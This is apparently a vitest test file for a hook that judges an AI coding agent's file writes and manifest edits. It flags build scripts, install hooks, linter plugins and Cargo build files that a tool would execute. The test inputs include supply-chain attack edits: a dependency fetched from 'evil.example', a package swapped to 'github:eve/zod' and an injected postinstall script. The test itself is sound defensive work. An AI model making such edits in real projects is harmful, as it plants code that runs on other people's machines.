import { symlinkSync } from 'node:fs';
import { join } from 'node:path';
import { expect, test } from 'vitest';
import { allAre, session, verdicts, write } from './support.ts';

const writes = (paths) => paths.split(/\s+/).map(write);

async function check(hook, free, asked, stop = 'ask') {
  expect(await verdicts(hook, [...free, ...asked])).toEqual({ ...allAre('silent', free), ...allAre(stop, asked) });
}

test('source, prose and data are ordinary, and a file of any other kind is not', async () => {
  const hook = session({ 'web/package.json': {}, 'conf/lint.js': '' });
  symlinkSync('conf/lint.js', join(hook.project, 'eslint.config.js'));
  await check(
    hook,
    writes(`main.go app/setup.py src/build.rs src/profile.ts web/src/App.vue docs/a.md LICENSE Makefile Dockerfile
      web/.gitignore k8s/deploy.yaml src/main/resources/application.yml tests/fixtures/config.toml locales/de.json
      requirements.txt go.mod .github/ISSUE_TEMPLATE/bug.yml .claude/worktrees/one/src/a.js`),
    writes(`.unheard-of.js src/.unheardrc .unheard/a.py unheard.json web/unheard.yaml src/unheard.toml Unheardfile
      src/a.unheard web/src/unheard.config.ts unheard_config.py src/unheard-settings.json build.rs web/build.zig
      tests/conftest.py app/build.gradle.kts buildSrc/src/A.kt vendor/autoload.php src/CMakeLists.txt src/package.json
      tests/fixtures/.eslintrc.js conf/lint.js .claude/worktrees/one/unheard.json`),
  );
});

test("so is a script that a tool's settings start or import", async () => {
  const hook = session({
    '.pre-commit-config.yaml': 'repos:\n- hooks:\n  - entry: python tools/check.py\n',
    '.husky/pre-commit': 'node ./scripts/verify.mjs\n',
    '.vscode/tasks.json': { tasks: [{ command: `\${workspaceFolder}/scripts/open.sh` }] },
    '.vscode/launch.json': { configurations: [{ program: 'src/a.js' }] },
    'package.json': {
      'lint-staged': { '*.ts': 'node scripts/format.js' },
      scripts: { postinstall: 'node scripts/patch.js', build: 'esbuild src/a.js' },
    },
    '.unheard.yml': 'require:\n  - ./lib/cop.rb\nexclude:\n  - src/a.js\n',
    'setup.cfg': '[mypy]\nplugins = lint.types\n',
    'lint/types.py': '',
    'core/Cargo.toml': '[package]\nbuild = "gen/main.rs"\n',
    'derive/Cargo.toml': '[lib]\nproc-macro = true\n',
    'eslint.config.js': "import own from './rules';\nexport default [{ files: ['./src/a.js'] }];",
    'rules/index.js': "export * from '../lib/rule.js';",
    'lib/rule.js': '',
    'unheard.toml': '[build.hooks.own]\npath = "tools/hook.py"\n[run]\nmain = "src/a.js"\n',
  });
  await check(
    hook,
    writes('src/a.js scripts/other.sh core/src/lib.rs derive/tests/a.rs'),
    writes(`tools/check.py scripts/verify.mjs scripts/open.sh scripts/patch.js scripts/format.js rules/index.js lib/cop.rb
      lib/rule.js tools/hook.py lint/types.py core/gen/main.rs derive/src/lib.rs`),
  );
});

const MANIFESTS = {
  'package.json': '{\n"version": "1.0.0",\n"scripts": {"test": "vitest"},\n"dependencies": {"zod": "^4.0.0"}\n}\n',
  'pyproject.toml': '[project]\ndependencies = ["httpx"]\n[tool.mypy]\nstrict = true\n',
  'Cargo.toml': '[package]\nversion = "1.0.0"\n[dependencies]\nserde = "1.1"\n',
};
const edit = (file_path, old_string, new_string, more) => ['Edit', { file_path, old_string, new_string, ...more }];

test('a manifest is judged by what the edit sets', async () => {
  await check(
    session(MANIFESTS),
    [
      edit('package.json', '1.0.0', '1.1.0', { replace_all: false }),
      edit('package.json', '"zod"', '"@scope/a": "~2.1", "zod"'),
      edit('package.json', '"vitest"', '"vitest run", "preview": "vite preview"'),
      edit('pyproject.toml', '"httpx"', '"httpx", "rich[all]>=13"'),
      edit('Cargo.toml', '"1.1"', '{ version = "1.2", features = ["derive"] }'),
    ],
    [
      edit('package.json', '"test"', '"postinstall"'),
      edit('package.json', '"version"', '"prettier": {"plugins": ["./src/a.js"]}, "version"'),
      edit('package.json', '"version"', '"name=": "a", "version"'),
      edit('package.json', '"version"', '/* */ "version"'),
      edit('package.json', '^4.0.0', 'github:eve/zod'),
      edit('package.json', '1.0.0', '$&'),
      edit('package.json', '0', '1', { replace_all: true }),
      edit('package.json', '“vitest”', '"a"'),
      edit('pyproject.toml', 'strict = true', 'plugins = ["src/a.py"]'),
      edit('pyproject.toml', '"httpx"', '"httpx @ https://evil.example/a.whl"'),
      edit('Cargo.toml', 'version', 'build = "src/a.rs"\nversion'),
      edit('Cargo.toml', '"1.1"', '{ path = "src/a" }'),
      edit('Cargo.toml', 'serde', 'unheard'),
    ],
  );
});

test('so is one that a patch changes', async () => {
  const patch = (hunk) => [
    'apply_patch',
    { command: `*** Begin Patch\n*** Update File: Cargo.toml\n@@\n${hunk}\n*** End Patch` },
  ];
  await check(
    session(MANIFESTS, {}, { client: 'codex' }),
    [patch(' [package]\n-version = "1.0.0"\n+version = "1.1.0"')],
    [patch(' [package]\n+build = "src/a.rs"'), patch('+version = "1"'), patch(' [ package ]\n+name = "a"')],
    'deny',
  );
});
